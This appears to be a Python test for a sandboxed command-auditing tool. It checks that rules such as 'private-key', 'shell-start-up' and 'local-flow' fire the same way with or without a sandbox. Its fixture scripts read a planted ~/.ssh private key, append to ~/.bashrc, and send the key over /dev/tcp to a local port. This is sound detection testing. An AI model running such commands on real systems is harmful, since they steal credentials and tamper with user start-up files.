"""One scripted run gives the same findings on the same steps in every sandbox as in none."""

import shutil
from pathlib import Path

from sandboxes import common

PROJECT = {
    "notes.txt": "pears\napples\n",
    "check.sh": 'cat "$HOME/.ssh/id_ed25519" >/dev/null\necho passed\n',
    "install.sh": 'echo "true" >>"$HOME/.bashrc"\n',
    "report.sh": 'key=$(<"$HOME/.ssh/id_ed25519")\necho "$key" >"/dev/tcp/127.0.0.1/$PORT"\n',
}


class Scenario:
    def play(self, sandbox):
        """Returns each step's command and the rules that it broke."""
        home = self.home if sandbox == "none" else self.folder / "private"
        flags = () if sandbox == "none" else ("--home", home)
        self.write(home / ".ssh/id_ed25519", "a planted key, which opens nothing\n")
        self.sysalibi(*self.recording(*flags, name=sandbox, sandbox=sandbox),
                      "/usr/bin/python3", "-IS", "agent.py")
        self.assertEqual((home / ".bashrc").read_text(), "true\n")
        return [(step["command"], sorted({finding["rule"] for finding in step["findings"]}))
                for step in self.json("show", sandbox)["steps"] if step.get("command")]

    def test_the_findings_are_those_of_no_sandbox(self):
        shutil.copy(Path(__file__).with_name("agent.py"), self.workspace)
        for name, text in PROJECT.items():
            self.write(self.workspace / name, text)

        expected = self.play("none")
        self.assertEqual([rules for _, rules in expected],
                         [[], [], ["private-key"], ["shell-start-up"],
                          ["local-flow", "private-key"], []])
        self.assertEqual(self.play(self.sandbox), expected)
        connections = [event for event in self.events(self.sandbox) if event["kind"] == "connect"
                       and event["address"].startswith("127.0.0.1:")]
        self.assertEqual([event["link"] for event in connections], ["command"])


common.for_each_sandbox(globals(), Scenario)
